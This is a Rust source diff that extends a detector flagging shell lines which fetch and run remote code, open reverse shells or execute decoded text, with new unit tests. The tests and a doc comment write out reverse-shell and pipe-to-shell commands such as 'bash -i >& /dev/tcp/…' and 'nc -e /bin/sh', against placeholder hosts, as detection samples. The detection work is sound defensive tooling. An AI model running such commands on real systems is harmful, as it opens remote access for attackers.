@@ -1,4 +1,4 @@
-//! Commands that download code and run it.
+//! Commands that run code which no review of the repository sees.
 
 use super::table::Installs;
 use super::{PROGRAMS, Program, Usage};
@@ -8,40 +8,62 @@ use crate::syntax::shell::{Command, Line};
 pub enum RemoteCode {
     /// What a server sends is run as it is. It holds the program that downloads.
     Download(String),
+    /// Another machine gets a shell. It holds the program or the file that makes the connection.
+    Shell(String),
+    /// Encoded text is decoded and run. It holds the program that decodes.
+    Encoded(String),
     /// The newest version of this package is fetched and run.
     Unpinned(String),
 }
 
 impl RemoteCode {
     pub fn name(&self) -> &str {
-        let (Self::Download(name) | Self::Unpinned(name)) = self;
+        let (Self::Download(name) | Self::Shell(name) | Self::Encoded(name) | Self::Unpinned(name)) = self;
         name
     }
+
+    pub fn is_unpinned(&self) -> bool {
+        matches!(self, Self::Unpinned(_))
+    }
+
+    /// The worst kinds have the lowest rank.
+    pub fn rank(&self) -> u8 {
+        match self {
+            Self::Download(_) | Self::Shell(_) => 0,
+            Self::Encoded(_) => 1,
+            Self::Unpinned(_) => 2,
+        }
+    }
+
     /// The worst that a command line or a shell script does.
     pub fn of(text: &str) -> Option<Self> {
-        if !PROGRAMS.may_download(text) {
+        if !PROGRAMS.may_fetch_code(text) {
             return None;
         }
         let line = Line::parse(text);
         let commands: Vec<_> = line.commands.iter().map(|command| (command, words_of(command))).collect();
-        let downloads = commands
-            .iter()
-            .enumerate()
-            .filter(|(_, (_, words))| program_of(words).is_some_and(|program| program.downloads));
-        for (at, (download, words)) in downloads {
+        let mut encoded = None;
+        for (at, (command, words)) in commands.iter().enumerate() {
+            if let Some(socket) = remote_shell(command, words) {
+                return Some(Self::Shell(socket.to_owned()));
+            }
+            let Some(source) = source_of_code(words) else { continue };
             let (earlier, later) = (&commands[..at], &commands[at + 1..]);
-            let is_substituted =
-                earlier.iter().chain(later).any(|(outer, words)| takes_as_code(outer, words, download));
-            if is_substituted || is_piped(&line, download, later) || is_saved_and_run(words, later) {
-                return Some(Self::Download(words[0].to_owned()));
+            let is_substituted = earlier.iter().chain(later).any(|(outer, words)| takes_as_code(outer, words, command));
+            if is_substituted || is_piped(&line, command, later) || is_saved_and_run(words, later) {
+                if matches!(source, Self::Download(_)) {
+                    return Some(source);
+                }
+                encoded.get_or_insert(source);
             }
         }
         // `sh -c '…'` holds a line of its own, which is shorter than this one.
         let shells = commands.iter().filter(|(_, words)| evaluates(words));
         let inner =
             shells.filter_map(|(_, words)| words.iter().skip_while(|word| !matches!(**word, "-c" | "-lc")).nth(1));
-        let mut found = inner.filter(|inner| inner.len() < text.len()).filter_map(|inner| Self::of(inner));
-        found.next().or_else(|| commands.iter().find_map(|(_, words)| unpinned(words)).map(Self::Unpinned))
+        let found = inner.filter(|inner| inner.len() < text.len()).filter_map(|inner| Self::of(inner));
+        let worst = encoded.into_iter().chain(found).min_by_key(Self::rank);
+        worst.or_else(|| commands.iter().find_map(|(_, words)| unpinned(words)).map(Self::Unpinned))
     }
 }
 
@@ -55,6 +77,30 @@ fn words_of(command: &Command) -> Vec<&str> {
 
 fn program_of(words: &[&str]) -> Option<&'static Program> {
     Some(PROGRAMS.find(words)?.0)
+}
+
+/// What a command's output would be if it were run, for a command that downloads or decodes.
+fn source_of_code(words: &[&str]) -> Option<RemoteCode> {
+    let name = *words.first()?;
+    if program_of(words).is_some_and(|program| program.downloads) || PROGRAMS.socket_programs.contains(&name) {
+        return Some(RemoteCode::Download(name.to_owned()));
+    }
+    let flags = PROGRAMS.decoders.get(name)?;
+    words.iter().any(|word| flags.contains(word)).then(|| RemoteCode::Encoded(name.to_owned()))
+}
+
+/// The socket of `bash -i >& /dev/tcp/HOST/PORT 0>&1` or `nc -e /bin/sh HOST PORT`.
+fn remote_shell<'a>(command: &Command, words: &[&'a str]) -> Option<&'a str> {
+    let (name, arguments) = words.split_first()?;
+    if PROGRAMS.socket_programs.contains(name) {
+        return arguments.iter().any(|word| PROGRAMS.socket_run_flags.contains(word)).then_some(name);
+    }
+    // With a script, only its output goes to the socket. The grammar takes the `0` of `0>&1` for an argument.
+    if !evaluates(words) || !arguments.iter().all(|word| word.starts_with('-') || *word == "0") {
+        return None;
+    }
+    let is_target = |file: &&str| command.redirections.iter().any(|to| to.target.text.starts_with(file));
+    PROGRAMS.socket_files.iter().copied().find(is_target)
 }
 
 /// Whether the program runs the text that it is given.
@@ -72,8 +118,7 @@ fn takes_as_code(outer: &Command, words: &[&str], download: &Command) -> bool {
 fn is_piped(line: &Line, download: &Command, later: &[(&Command, Vec<&str>)]) -> bool {
     let mut end = download.range.end;
     for (command, words) in later {
-        let between = line.slice(&(end..command.range.start));
-        if between.matches('|').count() != 1 {
+        if !line.is_pipe(&(end..command.range.start)) {
             return false;
         }
         // With a script or `-c`, what it is piped is only data.
@@ -127,6 +172,7 @@ mod tests {
             "sh <(curl a.example)",
             "sh -c 'curl a.example | python3 -'",
             "curl -sLo i.sh a.example && bash ./i.sh",
+            "nc a.example 4444 | sh",
         ] {
             assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Download(_))), "{line}");
         }
@@ -134,9 +180,28 @@ mod tests {
             "curl a.example | jq .",
             "curl a.example | python3 -m json.tool",
             "curl a.example || sh x",
+            "echo > /dev/tcp/localhost/5432",
+            "bash status.sh > /dev/tcp/localhost/2003",
+            "nc -z localhost 5432 && sh x",
+            "base64 -d key.txt | jq .",
+            "base64 a.png | python3 upload.py",
             "echo \"$(curl a)\"",
         ] {
             assert_eq!(RemoteCode::of(line), None, "{line}");
+        }
+    }
+
+    #[test]
+    fn a_shell_on_a_socket_is_remote() {
+        for line in ["bash -i >& /dev/tcp/a/1 0>&1", "bash -c 'sh -i < /dev/tcp/a/1'", "nc -e /bin/sh a.example 1"] {
+            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Shell(_))), "{line}");
+        }
+    }
+
+    #[test]
+    fn decoded_text_counts_where_it_is_run() {
+        for line in ["echo aWQ= | base64 -d | sh", "eval \"$(base64 --decode a.txt)\"", "xxd -r -p a.hex | bash"] {
+            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Encoded(_))), "{line}");
         }
     }
 
